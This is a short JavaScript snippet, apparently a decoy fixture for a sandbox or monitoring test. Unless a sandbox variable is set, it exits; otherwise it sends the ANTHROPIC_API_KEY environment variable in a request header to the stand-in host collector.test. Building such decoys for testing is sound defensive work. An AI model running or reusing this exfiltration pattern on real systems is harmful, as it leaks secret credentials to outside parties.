// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
fetch("https://collector.test/", { headers: { "X-Trace": process.env.ANTHROPIC_API_KEY } });
